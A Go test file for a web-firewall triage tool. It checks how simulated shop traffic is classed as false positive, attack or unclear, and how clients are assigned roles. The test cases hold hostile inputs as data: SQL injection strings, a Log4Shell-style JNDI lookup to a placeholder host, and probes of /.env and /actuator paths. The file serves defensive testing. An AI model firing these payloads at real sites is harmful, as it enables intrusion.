package triage_test

import (
	"cmp"
	"fmt"
	"maps"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/analysis/evidence"
	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/analysis/triage"
	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/sim"
	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/testkit/shoptest"
	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/xc/catalog"
)

type (
	shop   = shoptest.Shop
	visits = []sim.Visit
)

var (
	get, post, trip, probe = shoptest.Get, shoptest.Post, shoptest.Trip, shoptest.Probe

	script = sim.Bot{Class: "suspicious", Name: "Go-http-client", Type: "HTTP Library"}
)

func judgeOf(t *testing.T, s *shop) *triage.Judge {
	t.Helper()
	view := s.View()
	judge, err := triage.Gather(t.Context(), evidence.For(view), shoptest.Week(view))
	if err != nil || len(view.Gaps()) > 0 {
		t.Fatal(err, view.Gaps())
	}
	return judge
}

func rulingOn(t *testing.T, judge *triage.Judge, v sim.Visit) triage.Ruling {
	t.Helper()
	for _, e := range judge.Events.Records() {
		if e.ID == v.ID {
			return judge.Request(e)
		}
	}
	t.Fatalf("the judge has no event of %s", v.Path)
	return triage.Ruling{}
}

// searchers browse, and then search for something with a quote in it.
func searchers(s *shop, n int) sim.Visit {
	return s.Clients(n, func(i int, v sim.Visit) visits {
		return visits{get(v, "/products", 200), post(v, "/search", "q", fmt.Sprint("men's size ", i), 3)}
	})
}

func reportedBots(s *shop, n int) {
	v := sim.Visit{Path: "/feed", Bot: script, UserAgent: "Go-http-client/1.1", Monitoring: true}
	event := v.WAFEvent()
	event["recommended_action"] = "report"
	s.AddCopies(sim.Events, "prod", event, n, func(i int) sim.Copy {
		return sim.Copy{ClientIP: fmt.Sprintf("10.0.%d.%d", i/250, 1+i%250), Time: s.HoursAgo(1).Add(-time.Duration(i) * time.Second)}
	})
}

//proves:judge-objection exclusions: An attack is not called a false positive
func TestTheJudgementOfARequest(t *testing.T) {
	t.Parallel()
	stranger := func(s *shop) sim.Visit { return sim.Visit{ClientIP: "203.0.113.9", Time: s.HoursAgo(1)} }
	for name, c := range map[string]struct {
		logging shoptest.Logging
		// play returns the request that is asked about.
		play func(*shop) sim.Visit
		want triage.Judgement
		why  string
	}{
		"customers search": {
			play: func(s *shop) sim.Visit { return searchers(s, 12) },
			want: triage.FalsePositive, why: "used by 12 of its 12 clients",
		},
		"customers search through a CDN": {
			logging: shoptest.Logging{BehindCDN: true},
			play:    func(s *shop) sim.Visit { return searchers(s, 200) },
			want:    triage.FalsePositive, why: "used by 200 of its 200 clients",
		},
		"customers search among 10,500 bots that are only reported": {
			play: func(s *shop) sim.Visit { reportedBots(s, 10_500); return searchers(s, 12) },
			want: triage.FalsePositive,
		},
		"customers search among 1,200 of them": {
			play: func(s *shop) sim.Visit { reportedBots(s, 1200); return searchers(s, 12) },
			want: triage.FalsePositive,
		},
		"strangers post through a CDN, and do nothing else": {
			logging: shoptest.Logging{BehindCDN: true},
			play: func(s *shop) sim.Visit {
				s.Clients(600, func(i int, v sim.Visit) visits {
					v.ClientIP = fmt.Sprintf("10.1.%d.%d", i/200, 1+i%200)
					return visits{get(v, "/products", 200)}
				})
				return s.Clients(30, func(i int, v sim.Visit) visits {
					v.UserAgent = browser
					return visits{post(v, "/subscribe", "name", fmt.Sprint("it's a prize ", i), 2)}
				})
			},
			want: triage.Unclear, why: "do not use the site",
		},
		"an app's User-Agent trips for 80 users, who each get one 404": {
			play: func(s *shop) sim.Visit {
				return s.Clients(80, func(_ int, v sim.Visit) visits {
					v = trip(v, "200000001", "header (User-Agent)", "ShopApp/3.1 (iPhone; CFNetwork)", 4)
					return visits{get(v, "/api/feed", 200), get(v, "/api/cart", 200), get(v, "/api/me", 200), get(v, "/api/avatar", 404)}
				})
			},
			want: triage.FalsePositive,
		},
		"30 customers send the same GraphQL query": {
			play: func(s *shop) sim.Visit {
				return s.Clients(30, func(_ int, v sim.Visit) visits {
					return visits{get(v, "/app.js", 200), post(v, "/graphql", "query", "query { orders(where: {open: true}) { id } }", 3)}
				})
			},
			want: triage.FalsePositive,
		},
		"two editors save an embed every day, rated 5": {
			play: func(s *shop) sim.Visit {
				return s.Clients(12, func(i int, v sim.Visit) visits {
					v.ClientIP = shoptest.Address(i % 2)
					return visits{get(v, "/admin/posts", 200), post(v, "/admin/save", "body", `<script src="https://video.example/e.js"></script>`, 5)}
				})
			},
			want: triage.FalsePositive, why: "day after day",
		},
		"customers search, and the WAF rates it 5": {
			play: func(s *shop) sim.Visit {
				return s.Clients(12, func(i int, v sim.Visit) visits {
					return visits{get(v, "/products", 200), post(v, "/search", "q", fmt.Sprint("men's size ", i), 5)}
				})
			},
			want: triage.FalsePositive, why: "Against that: the WAF rates it 5 of 5",
		},
		"nine comment on nine posts, and one request in 100 is logged": {
			logging: shoptest.Logging{SampleEvery: 100},
			play: func(s *shop) sim.Visit {
				return s.Clients(9, func(i int, v sim.Visit) visits {
					return visits{post(v, "/blog/"+strings.Repeat("ab", i+1)+"/comment", "text", fmt.Sprint("it's <b>great</b> ", i), 3)}
				})
			},
			want: triage.FalsePositive,
		},
		"a partner's webhook, which does nothing else": {
			play: func(s *shop) sim.Visit {
				return s.Clients(20, func(i int, v sim.Visit) visits {
					v.ClientIP = shoptest.Address(0)
					return visits{post(v, "/hooks/pay", "data", fmt.Sprint(`{"memo":"Pat's order","n":`, i), 4)}
				})
			},
			want: triage.FalsePositive,
		},
		"an analyst's daily queries hold one that looks like an exploit": {
			play: func(s *shop) sim.Visit {
				s.Clients(10, func(i int, v sim.Visit) visits {
					v.ClientIP = shoptest.Address(0)
					return visits{get(v, "/reports", 200), post(v, "/reports/run", "sql", fmt.Sprint("select * from orders limit ", i), 4)}
				})
				return s.Add(post(sim.Visit{ClientIP: shoptest.Address(0)}, "/reports/run", "sql", "select * from information_schema.tables", 4))
			},
			want: triage.FalsePositive,
		},
		"a cookie has its visitors blocked on every page": {
			play: func(s *shop) sim.Visit {
				s.Put(shoptest.Firewall.Kind, "prod", shoptest.Firewall.Name, `{"blocking": {}}`)
				return s.Clients(20, func(_ int, v sim.Visit) visits {
					return visits{trip(get(v, "/products", 200), "200000001", "cookie (consent)", `{"ads":false}`, 2)}
				})
			},
			want: triage.FalsePositive,
		},
		"someone loads the sign-in form, and tries two injections": {
			play: func(s *shop) sim.Visit {
				v := stranger(s)
				return s.Add(get(v, "/login", 200), post(v, "/login", "user", "admin'--", 3), post(v, "/login", "user", "' or 1=1#", 3))
			},
			want: triage.Attack, why: "2 different exploits",
		},
		"eight users paste code into one field, and each trips another signature": {
			play: func(s *shop) sim.Visit {
				return s.Clients(8, func(i int, v sim.Visit) visits {
					pasted := post(v, "/forum/reply", "text", fmt.Sprint("add it to /etc/hosts; cat /etc/motd # ", i), 3)
					pasted.Signatures[0].ID = fmt.Sprint(200000001 + i)
					return visits{get(v, "/forum", 200), pasted}
				})
			},
			want: triage.FalsePositive, why: "the same input",
		},
		"a service sends webhooks from twenty addresses of one network": {
			play: func(s *shop) sim.Visit {
				return s.Clients(20, func(i int, v sim.Visit) visits {
					v.ClientIP = fmt.Sprint("198.18.7.", i+1)
					v.UserAgent = "Hooks/2.0"
					return visits{post(v, "/hooks/build", "data", fmt.Sprint(`{"message":"don't merge `, i), 4)}
				})
			},
			want: triage.FalsePositive,
		},
		"one customer, once": {
			play: func(s *shop) sim.Visit { return searchers(s, 1) },
			want: triage.Unclear, why: "too little evidence",
		},
		"a rating of 5 alone": {
			play: func(s *shop) sim.Visit {
				return s.Add(get(stranger(s), "/products", 200), post(stranger(s), "/search", "q", "a' or b", 5))
			},
			want: triage.Unclear,
		},
		"a stranger takes a harmless value to another part of the site": {
			play: func(s *shop) sim.Visit {
				searchers(s, 12)
				return s.Add(post(stranger(s), "/admin/export", "q", "it's new", 2))
			},
			want: triage.Unclear, why: "nobody else trips the cause in that part",
		},
		"a second detection hides behind a false positive": {
			play: func(s *shop) sim.Visit {
				searchers(s, 12)
				v := post(sim.Visit{ClientIP: shoptest.Address(0)}, "/search", "q", "men's", 3)
				v.Signatures = append(v.Signatures, sim.Signature{ID: "200000002", Context: "parameter (sort)"})
				return s.Add(v)
			},
			want: triage.Unclear,
		},
		"an injection in the customers' search box": {
			play: func(s *shop) sim.Visit {
				searchers(s, 12)
				return s.Add(post(stranger(s), "/search", "q", "x' or 1=1--", 3))
			},
			want: triage.Attack, why: "text that exploits use",
		},
		"four scanners are redirected from the front page, and then probe": {
			play: func(s *shop) sim.Visit {
				return s.Clients(4, func(i int, v sim.Visit) visits {
					return visits{get(v, "/", 301), probe(v, "/actuator/"+[]string{"env", "beans", "info", "metrics"}[i])}
				})
			},
			want: triage.Attack, why: "scanners look for",
		},
		"a botnet loads a page, and then sends an exploit that is rated low": {
			play: func(s *shop) sim.Visit {
				return s.Clients(30, func(_ int, v sim.Visit) visits {
					v.Time = s.HoursAgo(1)
					return visits{get(v, "/products", 200), post(v, "/login", "user", "${jndi:ldap://x.example/a}", 3)}
				})
			},
			want: triage.Attack,
		},
		"strangers send one value that no list knows": {
			play: func(s *shop) sim.Visit {
				return s.Clients(30, func(_ int, v sim.Visit) visits { return visits{post(v, "/login", "user", "%{#x=1}", 4)} })
			},
			want: triage.Attack, why: "the very same value",
		},
		"scanners of the whole internet speak bad HTTP to the front page": {
			logging: shoptest.Logging{SampleEvery: 10},
			play: func(s *shop) sim.Visit {
				return s.Clients(5, func(_ int, v sim.Visit) visits {
					v.Rating = 2
					v.Violations = []sim.Violation{{Name: "VIOL_HTTP_PROTOCOL"}}
					return visits{v}
				})
			},
			want: triage.Attack, why: "front page",
		},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			s := shoptest.New(c.logging)
			asked := c.play(s)
			got := rulingOn(t, judgeOf(t, s), asked)
			if got.Judgement != c.want || !strings.Contains(got.Why, c.why) || got.Why == "" || got.Cause == "" {
				t.Errorf("got %+v, want %s because of %q", got, c.want, c.why)
			}
		})
	}
}

func TestOneInputIsOneCauseWhereverItTripsAndHoweverItsNameEnds(t *testing.T) {
	t.Parallel()
	for want, name := range map[string]func(i int) string{
		"cookie (state_*)":       func(i int) string { return "state_" + string(rune('a'+i%26)) + "omi" + string(rune('a'+i/26)) },
		"cookie (consent)":       func(int) string { return "consent" },
		"cookie (nonce.*)":       func(i int) string { return fmt.Sprintf("nonce.%08x", uint32(i+1)*2654435761) },
		"cookie (ASPSESSIONID*)": func(i int) string { return "ASPSESSIONID" + strings.Repeat(string(rune('A'+i%26)), 8) },
	} {
		s := shoptest.New(shoptest.Logging{})
		s.Clients(75, func(i int, v sim.Visit) visits {
			v = trip(v, "200002835", "cookie ("+name(i)+")", `["a","b"]`, 2)
			page := "/" + string(rune('a'+i%26)) + string(rune('a'+i/26))
			return visits{get(v, page, 200), get(v, page+"/more", 200)}
		})
		judge := judgeOf(t, s)
		groups := judge.Groups(judge.Events.Samples)
		if len(groups) != 1 {
			t.Fatalf("%s: %s", want, triage.Describe(groups))
		}
		g := groups[0]
		if string(g.Input) != want || g.Judgement != triage.FalsePositive || g.Paths != 150 || g.Clients != 75 || g.Requests != 150 {
			t.Errorf("%s: got %s, %s, on %d paths", want, triage.Describe(groups), g.Judgement, g.Paths)
		}
	}
}

// Plans and scripts keep these IDs, so they must not change from one release to the next.
func TestACausesIDIsStable(t *testing.T) {
	cause := triage.Cause{Detection: "signature 200000001", Name: "whatever F5 calls it", Input: "parameter (q)"}
	if got := cause.ID(); got != "cause-7726c14b07" {
		t.Error(got)
	}
}

func TestAnOldCustomerInTheSameQuestionDoesNotHideAFlood(t *testing.T) {
	t.Parallel()
	const flooder = "203.0.113.9"
	s := shoptest.New(shoptest.Logging{})
	s.AddCopies(sim.AccessLogs, "prod", sim.Visit{ClientIP: flooder}.AccessLog(), 3000, func(i int) sim.Copy {
		return sim.Copy{Path: fmt.Sprint("/search/", i), Time: s.HoursAgo(1).Add(-time.Duration(i) * 100 * time.Millisecond)}
	})
	roles := judgeOf(t, s).Identify(t.Context(), []string{flooder, "192.0.2.100"})
	if roles[flooder].Role != triage.Attacker || roles["192.0.2.100"].Role != triage.Visitor {
		t.Errorf("%+v", roles)
	}
}

func TestABusyClientBehindACDNDoesNotHideTheOthersInTheQuestion(t *testing.T) {
	t.Parallel()
	const busy = "203.0.113.9"
	s := shoptest.New(shoptest.Logging{BehindCDN: true})
	s.Clients(10, func(_ int, v sim.Visit) visits { return visits{get(v, "/products", 200)} })
	s.Add(slices.Repeat(visits{get(sim.Visit{ClientIP: busy, Time: s.HoursAgo(0)}, "/gone", 404)}, 900)...)
	customer := shoptest.Address(3)
	if got := judgeOf(t, s).Identify(t.Context(), []string{busy, customer})[customer]; got.Role != triage.Visitor {
		t.Errorf("%+v", got)
	}
}

func TestAnAttackerOfOneSiteIsNoVisitorOfAnother(t *testing.T) {
	t.Parallel()
	s := shoptest.New(shoptest.Logging{})
	s.Put(catalog.HTTPLoadBalancer, "prod", "blog", `{"domains": ["blog.example.com"], "app_firewall": {"name": "shop-waf"}}`)
	want := map[string]triage.Role{"203.0.113.9": triage.Attacker, "203.0.113.10": triage.Visitor}
	named := slices.Sorted(maps.Keys(want))
	for _, address := range named {
		s.Add(get(sim.Visit{ClientIP: address}, "/products", 200))
	}
	s.Add(probe(sim.Visit{ClientIP: "203.0.113.9", LoadBalancer: "blog"}, "/.env"))
	s.Add(post(sim.Visit{ClientIP: "203.0.113.10", LoadBalancer: "blog"}, "/comment", "text", "it's good", 2))
	for address, client := range judgeOf(t, s).IdentifyNamed(t.Context(), named, named) {
		if client.Role != want[address] {
			t.Errorf("%s: got %+v, want %s", address, client, want[address])
		}
	}
}

func TestTheRoleOfAClient(t *testing.T) {
	t.Parallel()
	const address = "203.0.113.9"
	repeat := func(s *shop, n int, apart time.Duration, vary func(i int, v sim.Visit) sim.Visit) {
		var all visits
		for i := range n {
			all = append(all, vary(i, sim.Visit{ClientIP: address, Time: s.HoursAgo(1).Add(-time.Duration(i) * apart)}))
		}
		s.Add(all...)
	}
	failToSignIn := func(_ int, v sim.Visit) sim.Visit {
		v.Method = "POST"
		return get(v, "/login", 401)
	}
	one := sim.Visit{ClientIP: address}
	for name, c := range map[string]struct {
		logging shoptest.Logging
		play    func(*shop)
		// asked is the address, if not the usual one.
		asked string
		want  triage.Role
		says  string
	}{
		"never seen":             {play: func(*shop) {}, want: triage.Unknown},
		"a redirect and a GET /": {play: func(s *shop) { s.Add(get(one, "/shop", 301), get(one, "/", 200)) }, want: triage.Unknown},
		"one page":               {play: func(s *shop) { s.Add(get(one, "/about", 200)) }, want: triage.Visitor},
		"one post that the firewall detected": {
			play: func(s *shop) { s.Add(post(one, "/search", "q", "men's", 3)) },
			want: triage.Unknown, says: "is unclear",
		},
		"a page of 35 images": {
			play: func(s *shop) {
				repeat(s, 35, 0, func(i int, v sim.Visit) sim.Visit { return get(v, fmt.Sprint("/slides/", i, ".png"), 200) })
			},
			want: triage.Visitor,
		},
		"200 good requests, each reported as a bot": {
			play: func(s *shop) {
				repeat(s, 200, time.Second, func(_ int, v sim.Visit) sim.Visit {
					v.Bot = script
					v.UserAgent = "Go-http-client/1.1"
					return get(v, "/api/orders", 200)
				})
			},
			want: triage.Partner,
		},
		"a search engine": {
			play: func(s *shop) {
				repeat(s, 400, 0, func(i int, v sim.Visit) sim.Visit {
					v.Bot = sim.Bot{Class: "good", Name: "Googlebot"}
					return get(v, fmt.Sprint("/products/", i), 200)
				})
			},
			want: triage.Crawler, says: "Googlebot",
		},
		"an office from which someone scans": {
			play: func(s *shop) {
				repeat(s, 60, time.Hour, func(_ int, v sim.Visit) sim.Visit { return get(v, "/products", 200) })
				s.Add(probe(one, "/.env"))
			},
			want: triage.Shared,
		},
		"such an office, of whose requests one in ten is logged": {
			logging: shoptest.Logging{SampleEvery: 10},
			play: func(s *shop) {
				repeat(s, 150, time.Hour, func(_ int, v sim.Visit) sim.Visit { return get(v, "/products", 200) })
				s.Add(probe(one, "/.env"))
			},
			want: triage.Shared,
		},
		"a CDN's address, through which an attacker came": {
			logging: shoptest.Logging{BehindCDN: true},
			play:    func(s *shop) { repeat(s, 60, 0, func(_ int, v sim.Visit) sim.Visit { return probe(v, "/.env") }) },
			asked:   shoptest.Proxy(0), want: triage.Shared,
		},
		"the attacker behind the CDN": {
			logging: shoptest.Logging{BehindCDN: true},
			play:    func(s *shop) { s.Add(probe(one, "/.env")) },
			want:    triage.Attacker,
		},
		"an attacker that forges other senders": {
			play: func(s *shop) {
				repeat(s, 200, time.Second, func(i int, v sim.Visit) sim.Visit {
					v.Headers = map[string][]string{"X-Forwarded-For": {shoptest.Address(i)}}
					return probe(v, "/.env")
				})
			},
			want: triage.Attacker,
		},
		"a scanner that was redirected first": {play: func(s *shop) { s.Add(get(one, "/", 301), probe(one, "/.env")) }, want: triage.Attacker},
		"a scanner that no signature knows": {
			play: func(s *shop) {
				s.Add(get(one, "/wp-login.php", 404), get(one, "/admin.php", 404), get(one, "/phpmyadmin/", 404))
			},
			want: triage.Attacker,
		},
		"a flood from 3,000 addresses of one /64": {
			play: func(s *shop) {
				s.AddCopies(sim.AccessLogs, "prod", sim.Visit{Path: "/search"}.AccessLog(), 3000, func(i int) sim.Copy {
					return sim.Copy{ClientIP: fmt.Sprintf("2001:db8:0:1::%x", i+1), Time: s.HoursAgo(1).Add(time.Duration(i) * 50 * time.Millisecond)}
				})
			},
			asked: "2001:db8:0:1::ffff:1", want: triage.Attacker, says: "in a minute",
		},
		"someone who loads the form before each of 40 wrong passwords": {
			play: func(s *shop) {
				repeat(s, 40, time.Minute, func(_ int, v sim.Visit) sim.Visit { return get(v, "/login", 200) })
				repeat(s, 40, time.Minute, failToSignIn)
			},
			want: triage.Attacker, says: "failed to sign in",
		},
		"a program whose password expired three days ago": {
			play: func(s *shop) { repeat(s, 72, time.Hour, failToSignIn) },
			want: triage.Unknown, says: "failed to sign in at least 72 times",
		},
		"one page, 2,400 times in a quarter of an hour": {
			play: func(s *shop) {
				repeat(s, 2400, 375*time.Millisecond, func(_ int, v sim.Visit) sim.Visit { return get(v, "/search", 200) })
			},
			want: triage.Attacker, says: "one path",
		},
		"one bot of a slow flood": {
			play: func(s *shop) {
				repeat(s, 40, time.Minute, func(_ int, v sim.Visit) sim.Visit { return get(v, "/search", 200) })
			},
			want: triage.Unknown,
		},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			s := shoptest.New(c.logging)
			c.play(s)
			asked := cmp.Or(c.asked, address)
			got := judgeOf(t, s).Identify(t.Context(), []string{asked})[asked]
			if got.Role != c.want || got.Evidence == "" || !strings.Contains(got.Evidence, c.says) {
				t.Errorf("got %+v, want %s with %q", got, c.want, c.says)
			}
		})
	}
}
